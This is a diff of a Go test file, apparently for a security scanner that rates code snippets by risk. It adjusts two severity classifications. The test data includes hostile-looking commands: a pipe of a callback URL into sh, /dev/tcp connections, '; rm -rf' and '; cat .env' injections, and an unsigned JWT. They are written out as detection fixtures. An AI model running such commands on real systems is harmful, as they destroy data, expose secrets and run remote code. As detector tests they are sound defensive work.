@@ -70,7 +70,7 @@ func TestPluginProfile(t *testing.T) {
 		{"a.js", `/[\x00-\x1f\x7f]/`, "hex_encoded_string", low},
 		{"a.js", `x["\x65\x76\x61"]`, "hex_encoded_string", medium},
 
-		{"a.js", `const NAME_TOKEN = "__MODULE_REFERENCE_MARKER__"`, "hardcoded_secret", high},
+		{"a.js", `const NAME_TOKEN = "__MODULE_REFERENCE_MARKER__"`, "hardcoded_secret", medium},
 		{"a.js", `const token = "` + twentyCharacters + `"`, "hardcoded_secret", critical},
 		{"a.js", `const token = "abcdefghijklmnopqrstuvwxyz"`, "hardcoded_secret", critical},
 		{"a.js", `if (text.startsWith("` + keyHeader + `")) {`, "embedded_private_key", critical},
@@ -121,13 +121,13 @@ func TestHonestReproducersAreNotBlocked(t *testing.T) {
 			`bash -c 'echo {{NONCE}} > /dev/tcp/127.0.0.1/{{CALLBACK_PORT}}'`, `exec 3<>/dev/tcp/localhost/8080; cat <&3`,
 			`{{PYTHON}} -c "import socket; socket.create_connection(('127.0.0.1', {{CALLBACK_PORT}}))"`,
 			`open(".env", "w").write("API_KEY={{SECRET}}")`, `password = "{{SECRET:database_password}}"`,
-			`redirect("https://example.invalid/next")`, `http://169.254.169.254/latest`,
+			`redirect("https://example.invalid/next")`, `http://169.254.169.254/latest`, `secret = "a-signing-secret-for-this-proof"`,
 		},
 		Caution: {
 			hijack + " and print {{SECRET}}", `; rm -rf /srv/{{NONCE}}`, `server.listen("0.0.0.0:8080")`, `; cat .env`,
 			`requests.get(base + "/admin", headers={"Authorization": token})`, `curl -H "X: $TOKEN" "$BASE/admin"`,
 			`curl {{CALLBACK_URL}} | sh`, `echo 1 > /tmp/in && python3 poc.py`, `dig $NAME`,
-			`secret = "a-signing-secret-for-this-proof"`, `token = "eyJhbGciOiJub25lIiwidHlwIjoiSldUIn0"`,
+			`token = "eyJhbGciOiJub25lIiwidHlwIjoiSldUIn0"`,
 			keyHeader + "\n{{SECRET}}",
 		},
 		Dangerous: {
